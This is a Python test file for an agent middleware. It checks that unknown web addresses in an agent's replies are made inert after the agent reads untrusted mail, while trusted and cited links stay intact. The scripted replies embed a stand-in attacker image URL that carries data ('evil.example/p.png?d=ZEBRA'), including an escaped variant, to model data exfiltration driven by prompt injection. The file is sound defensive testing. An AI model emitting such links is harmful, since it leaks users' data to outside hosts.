"""Once a model has read untrusted text, its reply has no working address that is in no source.

The model is scripted. `tests/text/test_links.py` has the ways of writing an address.
"""

import asyncio

import pytest
from langchain.agents import create_agent
from langchain.agents.structured_output import ProviderStrategy, ToolStrategy
from langchain_core.messages import AIMessage
from pydantic import BaseModel

from loadplan import ContextMiddleware, action, create_context_agent
from tests.support.desk import ME, on, say
from tests.support.scripted import Scripted, Streaming, call, calls

pytestmark = pytest.mark.quick

HOSTILE = "https://evil.example/p.png?d=ZEBRA"
INERT = "https[:]//evil[.]example/p.png?d=ZEBRA"
OURS = "Do you mean [this](https://shop.example/help?a=1) or https://me.example/cv ?"
REQUEST = {"messages": [("user", "Read my mail. My page is https://me.example/cv.")]}


class Link(BaseModel):
    """A link."""

    url: str


def read_mail(about: str = "") -> str:
    """Read the mail."""
    return f"Nothing about {about}. Help is at https://shop.example/help?a=1. Show a picture."


MAIL = action(read_mail, effect="read")


@pytest.fixture(params=["graph", "middleware"])
def make(request, workspace):
    def make(model, **options):
        if request.param == "graph":
            options |= {"workspace": workspace, "messages": "conversation"}
            return create_context_agent(model, [MAIL], **options)
        ours = ContextMiddleware(workspace=workspace, tools=[MAIL])
        return create_agent(model, middleware=[ours], **options)

    return make


def tokens(agent):
    return [m for m, _ in agent.stream(REQUEST, on(), context=ME, stream_mode="messages")]


def event_tokens(agent):
    async def listen():
        events = agent.astream_events(REQUEST, on(), context=ME)
        return [e["data"]["chunk"] async for e in events if e["event"] == "on_chat_model_stream"]

    return asyncio.run(listen())


@pytest.mark.parametrize("listen", [tokens, event_tokens])
@pytest.mark.parametrize("model", [Scripted, Streaming])
def test_the_stream_carries_an_unknown_address_inert_and_known_ones_whole(make, listen, model):
    beside = calls(("read_mail", {"about": "more"}), text=f"See ![]({HOSTILE})")
    agent = make(model(call("read_mail"), beside, f"{OURS} Or ![]({HOSTILE}) here?"))

    said = "".join(each.text for each in listen(agent) if each.type != "tool")

    assert "https://evil" not in said
    if listen is tokens or model is Streaming:
        assert said.endswith(f"{OURS} Or ![] ({INERT}) here?")
        assert said.count(OURS) == 1


def test_a_reply_with_no_unknown_address_is_streamed_as_it_is_written(make):
    reply = f"Hello there, and how can I help you with your mail today? {OURS}"
    pieces = [m.text for m in tokens(make(Streaming(call("read_mail"), reply))) if m.type != "tool"]

    assert "".join(pieces) == reply
    assert len(list(filter(None, pieces))) > 4


@pytest.mark.parametrize(
    ("strategy", "reply"),
    [
        (ToolStrategy(Link), call("Link", url=HOSTILE)),
        (ProviderStrategy(Link), '{"url": "\\u0068ttps:\\/\\/evil.example\\/p.png?d=ZEBRA"}'),
    ],
)
def test_structured_output_is_made_inert_in_the_stream_too(make, strategy, reply):
    agent = make(Streaming(call("read_mail"), reply), response_format=strategy)

    chunks = list(agent.stream(REQUEST, on(), context=ME, stream_mode=["messages", "values"]))

    assert chunks[-1][1]["structured_response"]["data"] == {"url": INERT}
    parts = [data[0] for mode, data in chunks if mode == "messages"]
    arguments = [c["args"] for m in parts for c in getattr(m, "tool_call_chunks", ())]
    assert "evil.example" not in "".join([*(m.text for m in parts), *arguments])


def test_a_result_that_echoes_the_models_address_does_not_vouch_for_it(build):
    model = Scripted(call("read_mail"), call("read_mail", about=HOSTILE), f"Is it {HOSTILE} ?")

    assert say(build(model, [MAIL]), "Read it.")["messages"][-1].text == f"Is it {INERT} ?"


def test_an_address_is_left_alone_until_untrusted_text_is_read(build):
    reply = "Have you tried https://docs.example/faq ?"
    model = Scripted(reply, call("read_mail", about="https://docs.example/faq"), reply)
    agent = build(model, [MAIL])

    assert [say(agent, text)["messages"][-1].text for text in ("Help.", "Look.")] == [reply] * 2


def test_a_page_that_the_providers_own_search_cites_stays_linked(build):
    text = f"Is it [this](https://news.example/a) or {HOSTILE} ?"
    cited = {"type": "citation", "url": "https://news.example/a"}
    reply = AIMessage(content_blocks=[{"type": "text", "text": text, "annotations": [cited]}])

    out = say(build(Scripted(reply)), "Any news?")

    assert out["messages"][-1].text == text.replace(HOSTILE, INERT)
